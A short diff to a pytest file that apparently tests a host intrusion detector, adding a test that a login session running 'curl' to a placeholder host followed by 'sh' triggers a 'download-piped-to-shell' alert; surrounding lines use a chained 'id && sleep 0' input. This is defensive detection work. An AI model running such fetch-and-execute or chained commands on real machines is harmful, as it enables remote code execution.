@@ -385,6 +385,15 @@ def test_a_servers_command_cannot_pass_for_ansibles(store):
     assert found(store, lambda m: m.run(m.request("id && sleep 0"), "id"))["server-asked-identity"] == "high"
 
 
+@pytest.mark.parametrize(("start", "fires"), [(Machine.login, True), (lambda m: m.init, False)])
+def test_programs_that_start_together_are_a_pipeline_unless_a_daemon_started_them(store, start, fires):
+    def scene(m):
+        parent = start(m)
+        m.run(parent, "curl http://x.example/"), m.run(parent, "sh")
+
+    assert ("download-piped-to-shell" in found(store, scene)) is fires
+
+
 def editor_with_a_terminal(m):
     editor = m.run(m.login(), "/home/ann/.vscode-server/node server.js")
     m.arrive(editor, "127.0.0.1", 40000)
